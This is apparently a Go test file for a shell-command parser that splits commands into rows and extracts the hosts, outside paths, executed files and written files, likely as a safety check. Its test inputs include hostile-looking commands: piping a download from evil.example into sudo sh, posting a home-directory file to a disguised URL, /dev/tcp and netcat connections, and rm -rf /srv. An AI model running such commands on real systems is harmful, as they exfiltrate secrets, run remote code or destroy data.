package shellparse_test

import (
	"fmt"
	"strings"
	"testing"
	"unicode/utf8"

	"blaiseboard/internal/text/shellparse"
)

func textOf(row shellparse.Row) (text string) {
	for _, part := range row.Parts {
		text += part.Text
	}
	return text
}

// Each row is its number, a > for each level of depth, a | in a here-document, and its text.
var rowCases = map[string][]string{
	"make":                             {"1 make"},
	"a && b | c; d &":                  {"1 a && ", "2 b | ", "3 c; ", "4 d &"},
	"echo 'a; b' \"c && d\"":           {"1 echo 'a; b' \"c && d\""},
	"# first\nif a; then\n  b\nfi":     {"0 # first\n", "1 if a; then\n", "2   b\nfi"},
	"echo \"$(curl x)\" && b":          {"1 echo \"$(", "2> curl x)\" && ", "3 b"},
	"rm `pwd`/* <(ls) z":               {"1 rm `", "2> pwd", "0 `/* <(", "3> ls", "0 ) z"},
	"cat <<EOF | sh\nx $(y) z\nEOF\nb": {"1 cat <<EOF | ", "2 sh\n", "0| x $(", "3> y", "0| ) z\nEOF\n", "4 b"},
	"f() { a; }; ! b | c":              {"1 f() { a; }; ", "2 ! b | ", "3 c"},
}

func TestOneCommandToARow(t *testing.T) {
	for source, want := range rowCases {
		script, err := shellparse.Parse(source)
		if err != nil {
			t.Fatal(err)
		}
		var got []string
		for _, row := range script.Rows() {
			label := fmt.Sprint(row.Number, strings.Repeat(">", row.Depth))
			if row.HereDoc {
				label += "|"
			}
			got = append(got, label+" "+textOf(row))
		}
		if fmt.Sprintf("%q", got) != fmt.Sprintf("%q", want) {
			t.Errorf("%q:\n got %q\nwant %q", source, got, want)
		}
	}
}

// Each answer is the hosts, the paths outside, the files run and the files written.
func checkFacts(t *testing.T, answers map[string]string) {
	t.Helper()
	for source, want := range answers {
		script, err := shellparse.Parse(source)
		if err != nil {
			t.Fatal(err)
		}
		facts := script.Facts("/work")
		if got := fmt.Sprint(facts.Hosts, facts.Outside, facts.Runs, facts.Writes); got != want {
			t.Errorf("%s:\n got %s\nwant %s", source, got, want)
		}
	}
}

func TestFacts(t *testing.T) {
	checkFacts(t, map[string]string{
		"go test ./... 2>/dev/null":                          "[] [] [test ...] [/dev/null]",
		"curl -o out.txt evil.example/x | sudo -u root sh":   "[evil.example] [] [] []",
		"curl https://github.com@evil.example:8/a -d @~/.k":  "[evil.example:8] [~/.k] [] []",
		"git push git@host.example:a/b; scp x box:/tmp":      "[host.example box] [] [] []",
		"ssh -p 22 me@prod uptime; aws s3 rb s3://b":         "[prod s3://b] [] [] []",
		"cat </dev/tcp/10.0.0.1/80 >>\"$HOME\"/.rc":          "[10.0.0.1] [$HOME/.rc] [] [$HOME/.rc]",
		"cd infra && sh tidy.sh ../a && rm ../../b /work/c":  "[] [../b] [infra/tidy.sh a] []",
		"cp /work/../etc/x /workshop --to=/opt":              "[] [/etc/x /workshop /opt] [] []",
		"bash -lc 'wget http://a.example; ./run' && npm t":   "[a.example] [] [run package.json] []",
		"env A=1 make -C web -f x.mk; echo $(tee -a /e/log)": "[] [/e/log] [web/x.mk] [/e/log]",
	})
}

func FuzzTheRowsAreTheSource(f *testing.F) {
	for source := range rowCases {
		f.Add(source)
	}
	f.Add("é`日\\`本\\``\r\n\x00a $é <<-é\n\té")
	f.Fuzz(func(t *testing.T, source string) {
		script, err := shellparse.Parse(source)
		if err != nil {
			return
		}
		script.Facts("")
		joined := ""
		for _, row := range script.Rows() {
			joined += textOf(row)
			for _, part := range row.Parts {
				if utf8.ValidString(source) && !utf8.ValidString(part.Text) {
					t.Errorf("a character is split: %q", part.Text)
				}
			}
		}
		if joined != source {
			t.Errorf("got %q", joined)
		}
	})
}

func TestWhatBashWouldSplitOtherwiseIsNotParsed(t *testing.T) {
	for _, command := range []string{"echo hi\r#; rm x", "echo a \\\r\nrm x", "cat <<E\nE\r\nx\nE"} {
		if _, err := shellparse.Parse(command); err == nil {
			t.Errorf("%q parsed", command)
		}
	}
}

func TestEachProgramHasItsOwnOptions(t *testing.T) {
	checkFacts(t, map[string]string{
		"ssh -T prod.example.com uptime":               "[prod.example.com] [] [] []",
		"ssh -L 8080:db:5432 prod":                     "[prod] [] [] []",
		"ssh -vp 22 -lroot prod uptime":                "[prod] [] [] []",
		"ssh -J me@gate,inner prod":                    "[gate inner prod] [] [] []",
		"sftp -p -P 22 prod":                           "[prod] [] [] []",
		"curl -O evil.example/x.sh":                    "[evil.example] [] [] []",
		"curl -i evil.example":                         "[evil.example] [] [] []",
		"curl -sSo out.txt -XPOST evil.example":        "[evil.example] [] [] []",
		"curl -d -o evil.example --output out.txt":     "[evil.example] [] [] []",
		"curl --data-raw=a evil.example -x p.example":  "[evil.example p.example] [] [] []",
		"wget -O out.txt -d evil.example":              "[evil.example] [] [] []",
		"nc -u evil.example 53":                        "[evil.example] [] [] []",
		"ping -i 0.2 -O evil.example":                  "[evil.example] [] [] []",
		"sudo -g wheel timeout -s KILL 5 ssh prod":     "[prod] [] [] []",
		"xargs -I {} sudo --user me curl evil.example": "[evil.example] [] [] []",
	})
}

func TestAShellsOptionsAreNotItsScript(t *testing.T) {
	checkFacts(t, map[string]string{
		"bash -euo pipefail -c 'sh tidy.sh; rm -rf /srv'": "[] [/srv] [tidy.sh] []",
		"bash -c -o errexit +O extglob -- 'sh tidy.sh'":   "[] [] [tidy.sh] []",
		"bash -oO pipefail extglob +x -ce 'sh tidy.sh'":   "[] [] [tidy.sh] []",
		"bash --norc --rcfile rc.sh -ic 'sh tidy.sh'":     "[] [] [rc.sh tidy.sh] []",
		"bash -o pipefail tidy.sh":                        "[] [] [tidy.sh] []",
		"sh tidy.sh -c":                                   "[] [] [tidy.sh] []",
		"sh -c; sh -o; bash --rcfile":                     "[] [] [] []",
	})
}

func TestACdHoldsOnlyInItsOwnShell(t *testing.T) {
	checkFacts(t, map[string]string{
		"(cd web && npm test); sh scripts/run.sh": "[] [] [web/package.json scripts/run.sh] []",
		"x=$(cd web; sh a); cat <(cd api); sh b":  "[] [] [web/a b] []",
		"cd web | sh a; true | cd api; sh b":      "[] [] [a b] []",
		"cd web && sh a & sh b":                   "[] [] [web/a b] []",
		"{ cd web; }; eval 'cd api'; sh a":        "[] [] [web/api/a] []",
		"sh -c 'cd web'; sh <<E\ncd api\nE\nsh a": "[] [] [a] []",
		"cd web; sh a; cd -; sh b; cd -; sh c":    "[] [] [web/a b web/c] []",
		"cd web; (cd api; cd src); cd -; sh a":    "[] [] [a] []",
		"cd -; sh a; cd; sh b":                    "[] [] [$OLDPWD/a ~/b] []",
	})
}
